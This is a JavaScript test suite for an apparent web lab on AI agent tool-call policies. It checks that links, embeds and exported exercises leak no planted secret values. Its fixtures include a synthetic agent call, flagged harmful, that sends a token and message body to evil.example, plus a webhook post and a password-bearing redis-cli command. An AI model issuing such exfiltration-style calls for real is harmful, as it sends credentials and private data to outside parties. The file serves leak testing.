// A share holds no value that was not ticked. Secrets are planted everywhere, and each share is unpacked and searched.
import assert from "node:assert/strict";
import { readFileSync } from "node:fs";
import { test } from "node:test";
import { inflateSync } from "node:zlib";
import { strFromU8, unzipSync } from "fflate";
import {
  PAGE,
  card,
  control,
  dialog,
  download,
  drop,
  eventually,
  open,
  press,
  read,
  shows,
  stored,
  unfold,
} from "./support.js";
import { hasScore, jsonFile, openTrace, toSection, workshopFile } from "./workshop.js";

const secretsIn = (text) => [...new Set(text.toUpperCase().match(/SECRET_[A-Z0-9]+/g))].sort();

/** The text, with all that is packed in it, however deep. */
function unpacked(text) {
  const inside = (text.match(/eN[\w-]{20,}/g) ?? []).flatMap((packed) => {
    try {
      return unpacked(inflateSync(Buffer.from(packed, "base64url")).toString());
    } catch {
      return [];
    }
  });
  return [text, ...inside].join("\n");
}

const send = (to, more) => ({
  tool: "send",
  arguments: { to, token: "SECRET_TOKEN", body: "SECRET_BODY ".repeat(20) },
  ...more,
});
const WORKSHOP = workshopFile({
  title: "SECRET_TITLE",
  story: "SECRET_STORY",
  tools: [
    {
      name: "send",
      description: "Sends a message",
      level: "L2",
      approval: false,
      targets: ["{to}"],
      arguments: { to: {}, token: {}, body: {} },
      listing: { list: "SECRET_LIST", name: "send", schema: { description: "SECRET_SCHEMA" } },
      changes: ["SECRET_CHANGE"],
    },
  ],
  places: [{ match: "https://acme.example/**" }, { match: "SECRET_PLACE@clinic.example" }],
  traces: [
    { name: "one", calls: [send("https://acme.example/a?key=SECRET_QUERY")] },
    { name: "SECRET_TRACE", story: "SECRET_TALE", calls: [send("SECRET_PLACE@clinic.example")] },
    { name: "three", calls: [send("x@evil.example", { harmful: true })] },
  ],
});
const SCORE = { done: 2, stopped: 1 };
const WORDS = { title: "SECRET_TITLE", story: "SECRET_STORY", try: "SECRET_TRY", takeaway: "SECRET_TAKEAWAY" };
const SCENARIO = jsonFile("scenario.json", {
  ...JSON.parse(read("scenarios/3-lab-canary.json")),
  id: "mine",
  ...WORDS,
});

async function withEverything() {
  const page = await open(`${PAGE}?token=SECRET_ADDRESS#scenario=lab-canary`);
  await drop(page, [SCENARIO]);
  await shows(page.getByRole("alert"), /Opened the scenario/);
  await drop(page, [WORKSHOP]);
  await hasScore(page, SCORE);
  return page;
}

async function valueSoon(page, name) {
  await eventually(() => control(page, name).inputValue(), /./);
  return control(page, name).inputValue();
}

const snippetsOf = async (page) =>
  (await valueSoon(page, "element_snippet")) + (await valueSoon(page, "iframe_snippet"));

test("a workshop's link holds only the values that are ticked, and gives the same score", async () => {
  const page = await withEverything();
  await press(page, "Copy link");
  const link = await valueSoon(page, "link");
  assert.deepEqual(secretsIn(unpacked(link)), []);
  assert.match(unpacked(link), /Sends a message[^]*person-\d+@site-\d+\.example/);
  await hasScore(await open(link), SCORE);

  await unfold(page, "Choose values to send: 0 of");
  assert.equal(await dialog(page).getByRole("checkbox", { checked: true }).count(), 0);
  const inLink = async () => secretsIn(unpacked(await control(page, "link").inputValue()));
  await page.getByLabel("SECRET_PLACE@clinic.example").check();
  await page.getByLabel("SECRET_TOKEN").check();
  await eventually(inLink, ["SECRET_PLACE", "SECRET_TOKEN"]);
  await hasScore(await open(await valueSoon(page, "link")), SCORE);
  await page.getByLabel("SECRET_PLACE@clinic.example").uncheck();
  await eventually(inLink, ["SECRET_TOKEN"]);
});

test("a figure holds no value, and a figure of one trace offers none of the others", async () => {
  const page = await withEverything();
  await press(page, "Embed");
  assert.deepEqual(secretsIn(unpacked(await snippetsOf(page))), []);
  await hasScore(dialog(page), SCORE);
  await press(page, "Close");

  await openTrace(page, "one");
  await press(page, "Embed");
  const snippets = unpacked(await snippetsOf(page));
  assert.match(snippets, /https:\/\/site-\d+\.example\/file-\d+/);
  assert.deepEqual(secretsIn(snippets), []);
  await unfold(page, "Choose values to send");
  await shows(dialog(page), /SECRET_QUERY/);
  assert.deepEqual(secretsIn(await dialog(page).innerText()), ["SECRET_BODY", "SECRET_QUERY", "SECRET_TOKEN"]);
});

/** Shares the exercise, and returns its file, its link and what its package adds to the lab. */
async function sharesOfExercise(page) {
  await control(page, "title").fill("Quiz");
  await press(page, "Share it");
  const [file] = await Promise.all([page.waitForEvent("download"), press(page, "Download for your LMS")]);
  const { "lab.html": lab, ...launch } = unzipSync(readFileSync(await file.path()));
  assert.doesNotMatch(strFromU8(lab), /SECRET_/);
  const packageText = Object.values(launch)
    .map((bytes) => strFromU8(bytes))
    .join("\n");
  const exercise = (await download(page, "Download the exercise")).text;
  return [exercise, await valueSoon(page, "exercise_link"), packageText].map(unpacked);
}

test("an exercise, its link and its package hold only the value that is ticked", async () => {
  const page = await withEverything();
  await press(page, "Teach");
  await press(page, /My own exercise/);
  await press(page, "Build the policy");
  await unfold(page, "Choose values to send");
  await page.getByLabel("SECRET_TALE").check();
  await press(page, "Add the task");
  // This task's prompt is the scenario's story.
  await press(page, "Predict the verdict");
  await shows(page.getByText(/^2\. A/), /A request on/);
  for (const share of await sharesOfExercise(page)) {
    assert.deepEqual(secretsIn(share), ["SECRET_STORY", "SECRET_TALE"]);
  }
  assert.doesNotMatch(unpacked(await stored(page)), /SECRET_(TOKEN|BODY|QUERY)/);
});

/** A long log, with secrets at positions that follow from the seed. Only SECRET_FILE and SECRET_PERSON are places. */
function plantedLog(seed) {
  const calls = Array.from({ length: 130 }, (_, index) => ["read_file", { path: `src/m${index}/a.py` }]);
  const planted = [
    ["edit_file", { path: "src/SECRET_FILE.py", new_string: 'KEY = "SECRET_EDIT"', more: { SECRET_KEY: 1 } }],
    ["http_post", { url: "https://hooks.chat.example/T01/SECRET_HOOK", body: "SECRET_BODY" }],
    ["fetch", { url: "https://api.acme.example/SECRET_PATH/me?key=SECRET_QUERY" }],
    ["bash", { command: "redis-cli -a SECRET_WORD ping" }],
    ["send_mail", { to: "SECRET_PERSON@acme.example" }],
  ];
  planted.forEach((call, index) => calls.splice((seed * 53 * (index + 1)) % calls.length, 0, call));
  const messages = calls.map(([name, input]) => ({ role: "assistant", content: [{ type: "tool_use", name, input }] }));
  return jsonFile("log.jsonl", { messages: [{ role: "user", content: "SECRET_PROMPT" }, ...messages] });
}

for (const seed of [1, 2]) {
  test(`the main button at each step takes no secret from a long log to a share (seed ${seed})`, async () => {
    const PLACES = ["SECRET_FILE", "SECRET_PERSON"];
    const page = await open("workshop=own");
    await drop(page, [plantedLog(seed)]);
    for (const name of ["Draft a policy", "Use this draft"]) await press(page, name);
    await card(page, "Open paths").waitFor();
    await press(page, "Copy link");
    assert.deepEqual(secretsIn(unpacked(await valueSoon(page, "link"))), []);
    await press(page, "Close");
    await press(page, "Embed");
    assert.deepEqual(secretsIn(unpacked(await snippetsOf(page))), []);
    await press(page, "Close");
    await toSection(page, "Files");
    assert.deepEqual(secretsIn((await download(page, "The workshop without its traces")).text), PLACES);

    await toSection(page, "Paths");
    for (const name of ["Make this a task", "Build the policy", "Add the task"]) await press(page, name);
    for (const share of await sharesOfExercise(page)) {
      assert.match(share, /read_file/);
      assert.deepEqual(secretsIn(share), []);
      // A link starts with the checkout's own path, which may hold any words.
      assert.doesNotMatch(share.replaceAll(PAGE, ""), /acme|src\/m|log\.jsonl/);
    }
    await eventually(() => stored(page), /Quiz/);
    assert.deepEqual(secretsIn(unpacked(await stored(page))), PLACES);
  });
}

test("a scenario goes only with a view that shows it, and only the words that a figure shows", async () => {
  const page = await withEverything();
  for (const [view, expected] of [
    ["Reference", []],
    ["Practice", []],
    ["Explore", Object.values(WORDS).sort()],
    ["Planted text", []],
  ]) {
    await press(page, view);
    await press(page, "Copy link");
    assert.deepEqual(secretsIn(unpacked(await valueSoon(page, "link"))), expected, view);
    await press(page, "Close");
    await press(page, "Embed");
    assert.deepEqual(secretsIn(unpacked(await snippetsOf(page))), [], view);
    await press(page, "Close");
  }
});

test("of the address where the lab is published, a share holds only the origin and the path", async () => {
  const page = await open();
  await press(page, "Embed");
  for (const typed of ["https://user:SECRET_WORD@example.org/lab/?token=SECRET_ADDRESS", "example.org/lab/embed.js"]) {
    await control(page, "published_at").fill("https://elsewhere.example/");
    await eventually(() => snippetsOf(page), /elsewhere/);
    await control(page, "published_at").fill(typed);
    await eventually(
      () => snippetsOf(page),
      /"https:\/\/example.org\/lab\/embed.js"[^]*folder="https:\/\/example.org\/lab\/"[^]*"https:\/\/example.org\/lab\/index.html#/,
    );
    assert.deepEqual(secretsIn(await snippetsOf(page)), []);
  }
});
